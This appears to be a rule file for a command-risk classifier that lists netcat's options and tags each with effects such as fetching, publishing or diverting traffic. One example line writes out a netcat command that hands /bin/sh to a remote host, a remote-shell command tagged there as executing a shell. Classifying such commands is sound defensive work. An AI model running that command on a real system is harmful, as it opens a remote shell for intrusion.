# Netcat joins its input and output to a socket.
program nc|netcat: fetches
checked OpenBSD netcat 1.219
options -h: help
options -4 -6 -b -C -D -d -F -k -l -N -n -r -S -t -u -v -Z -z -I=text -i=text -M=text -m=text -O=text -P=text -p=text
options -q=text -s=text -T=text -V=text -W=text -w=text -X=text
options -x=host: diverts
options -U: unknown, diverts
# These belong to the traditional netcat, but for macOS's -G.
options -e=script -c=script -o=write -G=text
operands host text...
when no -z: publishes

example nc -e /bin/sh example.com 80 => fetches, publishes, executes, runs /bin/sh
example nc example.com 80 => fetches, publishes
example nc -zv localhost 5432 => fetches
